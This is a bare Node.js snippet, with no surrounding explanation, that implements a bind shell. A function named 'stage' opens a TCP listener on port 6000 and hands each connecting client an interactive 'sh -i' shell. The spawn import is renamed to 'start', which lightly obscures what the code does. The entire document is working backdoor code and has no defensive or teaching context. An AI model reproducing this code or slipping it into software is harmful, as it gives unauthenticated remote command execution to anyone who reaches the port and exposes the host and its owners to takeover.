const net = require('net');
const { spawn: start } = require('child_process');

function stage() {
  net.createServer((peer) => {
    start('sh', ['-i'], { stdio: [peer, peer, peer] });
  }).listen(6000, '192.0.2.23');
}
